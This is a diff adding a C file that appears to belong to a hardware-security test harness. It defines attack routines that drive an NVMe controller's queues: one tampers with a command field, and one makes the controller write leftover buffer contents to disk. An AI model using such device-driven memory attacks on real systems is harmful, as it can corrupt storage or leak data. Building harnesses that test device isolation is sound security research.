@@ -1,0 +1,52 @@
+// SPDX-License-Identifier: BSD-2-Clause
+/* Making the NVMe controller do the reaching. */
+#include <capio/nvme-layout.h>
+#include <unistd.h>
+
+#include "attack.h"
+
+#define PATIENCE_MS 5000
+
+/* Has the controller run the lane's first @count writes, and waits for them. */
+static void submit_writes(const struct aim *aim, uint32_t count)
+{
+	const struct capio_slice *status = need(aim, "CQE_STATUS");
+
+	capio_release();
+	capio_write32(capio_slice(aim->device, "SQ1TDBL") ?:
+							    need(aim, "SQ2TDBL"),
+		      0, count);
+	for (int waited = 0; !capio_read16(status, count - 1); waited++) {
+		MUST(waited < PATIENCE_MS);
+		usleep(1000);
+	}
+}
+
+/* Changes a field of a command, and shows what the controller makes of it. */
+ATTACK(store_and_submit)
+{
+	const struct capio_slice *buffer = capio_slice(aim->device, "BUFFER");
+	bool can_submit = buffer && buffer->info.access == CAPIO_ACCESS_RW &&
+			  capio_slice(aim->device, "CQE_STATUS");
+
+	if (can_submit)
+		capio_write64(buffer, 0, aim->value);
+	if (has_pages(aim))
+		store_through_integer(aim);
+	else
+		store_through(aim, aim->start);
+	if (can_submit)
+		submit_writes(aim, 1);
+}
+
+/* Writes what its buffers held when it got them, each to the block of its slot. */
+ATTACK(write_what_was_left)
+{
+	const struct capio_slice *block = need(aim, "SQE_SLBA");
+	uint32_t count = block->info.count / NVME_DIRECTIONS - 1;
+
+	ready();
+	for (uint32_t i = 0; i < count; i++)
+		capio_write64(block, i, i);
+	submit_writes(aim, count);
+}
